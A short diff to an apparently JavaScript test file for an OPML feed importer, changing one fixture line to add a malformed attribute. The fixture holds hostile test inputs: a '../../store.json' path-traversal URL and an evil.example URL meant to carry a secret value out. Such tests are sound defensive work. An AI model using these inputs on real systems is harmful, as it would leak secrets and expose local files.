@@ -168,7 +168,7 @@ describe('editing sources.json', () => {
 describe('OPML', () => {
   const OPML = `<?xml version="1.0"?><opml><body><outline text="Folder">
     <outline text="R&amp;D > &quot;科技&quot;" xmlUrl="https://www.lab.example/feed?a=1&amp;b=2"/>
-    <outline title='Same site' XMLURL=' https://lab.example/other '></outline>
+    <outline title='Same site' text="27" screen" XMLURL=' https://lab.example/other '></outline>
     <!-- <outline xmlUrl="https://hidden.example/"/> -->
     <outline xmlUrl="../../store.json"/><outline xmlUrl="https://evil.example/?k=\${SKRYA_SECRET_X}"/></outline></body></opml>`;
 
